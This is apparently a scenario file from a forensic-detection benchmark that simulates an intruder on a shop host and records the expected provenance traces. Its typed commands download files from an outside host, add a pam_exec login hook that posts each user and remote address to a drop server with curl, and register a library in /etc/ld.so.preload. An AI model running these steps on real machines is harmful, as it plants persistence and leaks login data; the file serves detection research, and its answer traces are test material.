"""An intruder has PAM run a script at each login, which reports it, and has every program preload a library.

The library is a copy of zlib. The report comes with a colleague's login, long after the intruder has left.
"""

from pathlib import Path

from bench.stories.guest.logins import CHORE_FILES, SHOP_CHORES, SSHD, SUDO, Login
from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

HOOK, LIBRARY = "/usr/local/bin/session-check", "/usr/local/lib/libsession.so"
PAM, PRELOAD = "/etc/pam.d/sshd", "/etc/ld.so.preload"


def play(stage: Stage) -> Truth:
    site = start_shop_host(stage)
    source, drop = stage.address(), stage.address()
    stage.world.files["s"] = f'#!/bin/sh\ncurl -s -d "$PAM_USER $PAM_RHOST" http://{drop}/\n'.encode()
    stage.world.files["l"] = Path("/usr/lib/x86_64-linux-gnu/libz.so.1").read_bytes()

    with stage.recording("web1"):
        site.await_visits(60, 120)
        site.calm_down()
        with Login(stage.address(), "deploy@web1") as intruder:
            intruder.do_chores(stage.random, SHOP_CHORES, 2)
            intruder.type(f"wget -q -O /tmp/s http://{source}/s; wget -q -O /tmp/l http://{source}/l")
            intruder.type(f"sudo install /tmp/s {HOOK}; sudo mv /tmp/l {LIBRARY}; rm /tmp/s")
            intruder.type(f"echo 'session optional pam_exec.so quiet {HOOK}' | sudo tee -a {PAM}")
            intruder.type(f"sudo sh -c 'echo {LIBRARY} >{PRELOAD}'")
        stage.world.await_requests(drop, 3)

    roles = {
        "login": intruder.shell.connection,
        "shell": intruder.shell.process,
        "source": connection(source),
        "wget": process("wget", "*/s"),
        "download": file("/tmp/s"),
        "install": process("install"),
        "hook": file(HOOK),
        "mv": process("mv"),
        "library": file(LIBRARY),
        "tee": process("tee"),
        "PAM's settings": file(PAM),
        "sh": process("dash", f"sh -c *{PRELOAD}"),
        "preload list": file(PRELOAD),
        "script": process("dash", f"*sh {HOOK}"),
        "curl": process("curl"),
        "drop": connection(drop),
    }
    login = Step("login", "shell", SSHD)
    hook = [
        *chain("shell", "wget", "download", "install", "hook", "script", "curl", "drop"),
        Step("shell", "install", SUDO),
    ]
    pam = [Step("shell", "tee", SUDO), Step("tee", "PAM's settings")]
    library = [Step("shell", "mv", SUDO), Step("mv", "library")]
    preload = [Step("shell", "sh", SUDO), Step("sh", "preload list")]
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{drop}", [login, *hook, Step("source", "wget")], entry=("login",), fallback="curl"),
            Trace("backward", f"file:{PRELOAD}", [login, *preload], entry=("login",), fallback="sh"),
            Trace(
                "forward", f"ip:{intruder.shell.client_ip}", [login, *hook, *pam, *library, *preload], cleans_up=True
            ),
        ],
        leftovers=("hook", "library", "PAM's settings", "preload list"),
        by_products=(*CHORE_FILES, "/tmp/s", "/home/deploy/.wget-hsts"),
    )
